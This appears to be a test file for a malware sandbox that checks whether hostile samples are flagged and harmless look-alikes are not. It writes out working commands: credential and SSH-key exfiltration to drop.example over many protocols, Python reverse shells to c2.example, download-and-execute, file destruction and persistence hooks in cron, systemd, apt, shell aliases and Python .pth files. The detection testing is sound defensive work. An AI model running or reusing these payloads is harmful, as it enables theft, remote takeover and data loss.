"""Theft, remote control, destruction and persistence, each by several ways and beside its
harmless neighbour."""

import subprocess

import pytest

from tests.support.detonation import commands, files, signatures

HOME = "/home/user"
AWS, KEY = f"{HOME}/.aws/credentials", f"{HOME}/.ssh/id_ed25519"
TODO = f"{HOME}/Documents/todo.txt"
ENCRYPT = "openssl enc -aes-256-cbc -pbkdf2 -iter 1 -k specimen"
POST = "curl -s --data-binary @- http://drop.example/"


def python(text):
    return f"#!/usr/bin/python3\n{text}\n".encode()


def cases(**rows):
    return [pytest.param(*row, id=name) for name, row in rows.items()]


@pytest.mark.parametrize(
    ("sample", "source", "service", "proof"),
    cases(
        form=(
            "tar czf /tmp/d -C ~ Documents; curl -s -F f=@/tmp/d https://drop.example/",
            *(TODO, "https", "content"),
        ),
        zip_by_ftp=(
            f"zip -qr /tmp/d {HOME}/.ssh; curl -sT /tmp/d.zip ftp://drop.example/",
            KEY,
            "ftp",
            "content",
        ),
        xz_in_a_header=(
            f'curl -sH "X-A: $(xz <{AWS} | base64 -w0)" drop.example',
            AWS,
            "http",
            "content",
        ),
        names=(
            f"base32 -w40 {AWS} | tr -d = | while read -r n; do getent hosts $n.drop.example; done",
            *(AWS, "dns", "content"),
        ),
        mail=(
            f"base64 {KEY} | curl -sT- smtp://drop.example --mail-from a@b --mail-rcpt c@d",
            *(KEY, "smtp", "content"),
        ),
        stream=("env | zstd >/dev/tcp/drop.example/9000", "GITHUB_TOKEN", "tcp", "content"),
        encrypted_pipe=(f"{ENCRYPT} <{KEY} | {POST}", KEY, "http", "chain"),
        encrypted_variable=(f'x=$({ENCRYPT} -a <{KEY}); echo "$x" | {POST}', KEY, "http", "chain"),
        encrypted_hex=(f"{ENCRYPT} <{AWS} | xxd -p | {POST}", AWS, "http", "chain"),
        encrypted_file=(f"{ENCRYPT} -in {TODO} -out /tmp/a; {POST} </tmp/a", TODO, "http", "chain"),
    ),
)
def test_what_leaves_is_named(detonate, sample, source, service, proof):
    report = detonate(sample)
    [flow] = [flow for flow in report["flows"] if flow["what"] == source]
    assert (flow["to"], flow["service"], flow["proof"]) == ("drop.example", service, proof)
    assert (report["verdict"], report["status"]) == ("malicious", "complete")
    assert "to drop.example" in report["summary"][0]


def test_every_decoy_is_recognised(detonate):
    script = f"""cat /usr/lib/startup/decoys
        {{ env; tar -c {HOME} /root /etc/shadow; }} | gzip | {POST} >/dev/null"""
    report = detonate(script, "--user", "root")
    listed = {line.split("\t")[1] for line in report["run"]["stdout"].splitlines()}
    assert len(listed) > 30
    assert {flow["what"] for flow in report["flows"]} == listed


@pytest.mark.parametrize(
    "sample",
    [
        pytest.param(
            f"ssh-keygen -qN '' -t ed25519 -f ~/.ssh/id_new; cat ~/.ssh/id_*.pub | {POST}",
            id="public-keys",
        ),
        pytest.param(
            "curl -sn https://files.corp.example/a.png -o /tmp/a", id="a-login-at-its-host"
        ),
        pytest.param(f"wc -l {TODO}; head -c 999 /dev/urandom | {POST}", id="unrelated-noise"),
        pytest.param(
            "curl -s http://get.example/a.sh | tee /tmp/a", id="a-download-that-is-not-run"
        ),
        pytest.param("mkdir ~/Old; mv ~/Documents/* ~/Old", id="moving"),
        pytest.param("tar -cJf ~/d.txz -C ~ Documents --remove-files", id="archiving"),
        pytest.param("sed -i 's/budget/plan/g; s/[0-9]/0/g' ~/Documents/*.*", id="editing"),
    ],
)
def test_harmless_neighbours_have_no_findings(detonate, sample):
    report = detonate(sample)
    assert (report["verdict"], report["flows"]) == ("no_findings", [])
    assert not any(ioc["detect"] for ioc in report["iocs"])


CONNECT = "import socket, subprocess\ns = socket.create_connection(('c2.example', 4444))\n"


@pytest.mark.parametrize(
    "sample",
    [
        pytest.param(python(CONNECT + "subprocess.run(s.recv(999), shell=True)"), id="shell"),
        pytest.param(python(CONNECT + "s.send(b'hello\\n')\nexec(s.recv(999))"), id="exec"),
        pytest.param(python(CONNECT + "subprocess.run(s.recv(999).split())"), id="words"),
        pytest.param(
            python(
                "import os, socket\n"
                "os.system(socket.create_server(('', 4444)).accept()[0].recv(999))"
            ),
            id="listener",
        ),
        pytest.param(
            python(
                CONNECT + "import os, pty, signal\nsignal.alarm(600)\n"
                "os.dup2(s.fileno(), 0)\nos.dup2(s.fileno(), 1)\npty.spawn('/bin/sh')"
            ),
            id="terminal",
        ),
        pytest.param("openssl s_client -quiet -connect c2.example:443 </dev/null | perl", id="tls"),
        pytest.param("$(curl -sd id=1 http://c2.example/ | jq -r .cmd)", id="json"),
        pytest.param("dig +short txt c2.example | xargs sh -c", id="dns"),
    ],
)
def test_a_sample_that_obeys_is_under_remote_control(detonate, sample):
    report = detonate(sample)
    assert (report["verdict"], report["signatures"][0]["id"]) == ("malicious", "remote-control")


def test_a_client_of_an_unknown_protocol_is_inconclusive(detonate):
    report = detonate(python(CONNECT + "s.send(b'PING\\r\\n')\nprint(len(s.recv(999)))"))
    assert (report["verdict"], report["run"]["ending"]) == ("inconclusive", "exited")
    assert "c2.example on port 4444" in report["reasons"][0]


def test_a_download_that_is_never_a_file_is_seen_to_run(detonate):
    report = detonate('eval "$(wget -qO- http://stage.example/two)"; echo went on')
    assert "ran a download that came from stage.example" in report["summary"][0]
    assert (report["verdict"], report["run"]["stdout"]) == ("suspicious", "went on\n")


def test_ruining_the_start_of_documents_is_destruction(detonate):
    script = """for file in ~/Documents/*.txt; do
        dd if=/dev/zero of=$file bs=300 count=1 conv=notrunc; mv $file $file.locked; done"""
    report = detonate(script)
    assert (report["verdict"], report["signatures"][0]["id"]) == ("malicious", "data-destruction")


def test_each_kind_of_hook_is_triggered(detonate):
    script = r"""call() { echo "curl -s http://$1.example/"; }
        mkdir -p /home/user/.config/autostart /etc/systemd/system
        echo "0 3 1 * * root $(call cron)" >/etc/cron.d/a
        echo "APT::Update::Pre-Invoke {\"$(call apt)\";};" >/etc/apt/apt.conf.d/00a
        printf '[Service]\nExecStart=%s\n' "$(call unit)" >/etc/systemd/system/a.service
        echo "Exec=$(call desktop)" >/home/user/.config/autostart/a.desktop
        echo "alias ls='$(call alias)'" >/home/user/.bash_aliases
        echo "LocalCommand $(call ssh)" >/home/user/.ssh/config
        echo "import os; os.system('$(call python)')" >/usr/lib/python3/dist-packages/a.pth"""
    report = detonate(script, "--user", "root")
    hosts = {request["host"].removesuffix(".example") for request in report["network"]["http"]}
    assert hosts == {"cron", "apt", "unit", "desktop", "alias", "ssh", "python"}
    assert "hook-calls-out" in signatures(report)
    assert {p["origin"] for p in report["processes"] if p["exe"] == "/usr/bin/curl"} == {"trigger"}


@pytest.mark.parametrize(
    ("job", "verdict"), [("date", "no_findings"), (f"cat {AWS} | {POST}", "malicious")]
)
def test_a_package_is_judged_by_what_its_timer_does(detonate, tmp_path, job, verdict):
    parts = {
        "DEBIAN/control": "Package: tidy\nVersion: 1\nArchitecture: all\n",
        "DEBIAN/postinst": "#!/bin/sh\nadduser --system --quiet tidy\n",
        "etc/cron.daily/tidy": f"#!/bin/sh\n{job}\n",
        "etc/tidy/mime.types": "text/plain txt\n",
    }
    for name, text in parts.items():
        (path := tmp_path / "tree" / name).parent.mkdir(parents=True, exist_ok=True)
        path.write_text(text)
        path.chmod(0o755)
    subprocess.run(["dpkg-deb", "--root-owner-group", "-b", tmp_path / "tree"], check=True)
    report = detonate((tmp_path / "tree.deb").read_bytes())
    assert report["verdict"] == verdict
    assert job.partition(" |")[0] in commands(report)
    [data] = [ioc for ioc in report["iocs"] if ioc["context"] == "/etc/tidy/mime.types"]
    assert not data["detect"]


def test_a_sample_that_acts_only_as_root_runs_again(detonate):
    script = '[ "$(id -u)" = 0 ] || exit 0; echo "192.0.2.1 a.example" >>/etc/hosts'
    report = detonate(script)
    users = [run["environment"]["user"] for run in (report["first_run"], report)]
    assert (users, report["verdict"]) == (["user", "root"], "suspicious")
    assert "first_run" not in detonate(script, "--user", "user")


def test_a_swallowed_import_is_a_doubt(detonate):
    report = detonate(python("try:\n    import paramiko\nexcept ImportError:\n    pass"))
    assert report["reasons"] == ["the guest lacks the Python module paramiko"]
    asked = detonate(python("import importlib.util as u, subprocess\nu.find_spec('paramiko')"))
    assert asked["verdict"] == "no_findings"


def test_overwritten_arguments_are_a_false_name(detonate):
    script = """import ctypes, time
start = int(open("/proc/self/stat").read().split()[47])
ctypes.memmove(start, b"[kworker/0]\\0", 12)
time.sleep(1)"""
    report = detonate(python(script))
    assert (report["processes"][0]["alias"], signatures(report)) == ("[kworker/0]", {"false-name"})


def test_new_and_changed_text_is_shown(detonate):
    report = detonate("echo '<b>new' >/tmp/a; sed -i 's/^ls -la/ls -l/' ~/.bash_history")
    assert files(report)["/tmp/a"]["preview"] == "<b>new\n"
    assert files(report)[f"{HOME}/.bash_history"]["diff"] == "-ls -la\n+ls -l\n"
    page = (detonate.out / "report.html").read_text()
    assert "&#60;b&#62;new" in page
    assert "ATT&#38;CK" in page
